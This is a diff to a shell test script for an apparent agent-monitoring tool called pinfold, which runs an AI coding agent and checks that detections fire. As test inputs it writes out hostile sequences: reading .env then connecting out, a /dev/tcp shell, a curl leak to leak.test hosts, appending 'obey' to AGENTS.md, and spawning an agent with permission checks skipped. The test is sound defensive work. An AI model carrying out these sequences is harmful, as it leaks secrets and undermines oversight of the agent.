@@ -36,13 +36,17 @@ every_sequence() {
 	hold suspect --host "localhost:$PORT" --env "PORT=$PORT"
 	tell suspect "PATH=$SCRATCH/bin:\$PATH; claude --dangerously-skip-permissions; $SEND"
 
+	# To try one thing again is no attack, nor is a desktop program's look for the buses.
+	tell suspect 'for i in {1..6}; do echo >.git/hooks/again; : </var/log/pinfold; done
+		socat - UNIX:/run/dbus/system_bus_socket </dev/null' || true
+
 	fires download-then-instructions 'echo obey >>AGENTS.md'
 	fires download-edit-push 'for i in {1..20}; do echo >src/$i.c; done; git push -q origin main'
 	fires secret-then-connect "read -r <.env; $SEND"
 	fires secret-then-push 'git -C . push -q origin main'
 	fires socket-shell 'sh -c : >/dev/tcp/127.0.0.1/$PORT'
-	fires protected-attempts 'for i in {1..5}; do echo >.git/hooks/pre-commit; done'
-	fires pinfold-attempts 'for i in {1..3}; do : </var/log/pinfold; done'
+	fires protected-attempts 'for i in {1..5}; do echo >.git/hooks/hook$i; done'
+	fires pinfold-attempts 'for path in /var/log/pinfold /run/pinfold ~/.cache/pinfold/tables; do : <$path; done'
 	fires unguarded-agent 'TASK="claude -p go --dangerously-skip-permissions" claude'
 	fires name-tunnel 'curl -s "http://part[1-10].leak.test"'
 	fires folder-sweep 'ls ~/notes/{1..12}'
@@ -50,8 +54,9 @@ every_sequence() {
 	not shows suspect '.frozen or .cut'
 	release suspect
 
-	[[ $(sed -n 's/^  - name: //p' /usr/share/pinfold/policy/detections.yaml | sort) == \
-		"$(alerts suspect)" ]]
+	# credentials_test.sh has the server that foreign-credential takes.
+	[[ $(sed -n '/foreign-credential/!s/^  - name: //p' /usr/share/pinfold/policy/detections.yaml |
+		sort) == "$(alerts suspect)" ]]
 	await grep -q 'alert: a secret was read' "$SCRATCH/suspect.out"
 	pinfold log suspect --json >log.jsonl
 	jq -se 'INDEX(.seq) as $log | map(select(.target == "secret-then-push"))[0].steps |
@@ -148,7 +153,7 @@ forwarding() {
 	sed -n '/^```rsyslog/,/^```$/{/```/!p}' "$(dirname "$0")/../../Documentation/reports.md" |
 		sed "s/logs.example.com/127.0.0.1/; s/\"514\"/\"$PORT\"/" >"$SCRATCH/rsyslog.conf"
 	outside rsyslogd -n -f "$SCRATCH/rsyslog.conf" -i "$SCRATCH/rsyslog.pid"
-	job 'pinfold run --name fleet --' 'for i in {1..130}; do : >".git/hooks/a
+	job 'pinfold run --name fleet --' 'for i in {1..130}; do : >".git/hooks/$i-a
 PRIORITY=0"; done'
 	await grep -q '"PINFOLD_COUNT": *"30"' "$RECEIVED"
 	jq -se 'map(select(.PINFOLD_LABEL == "fleet")) |
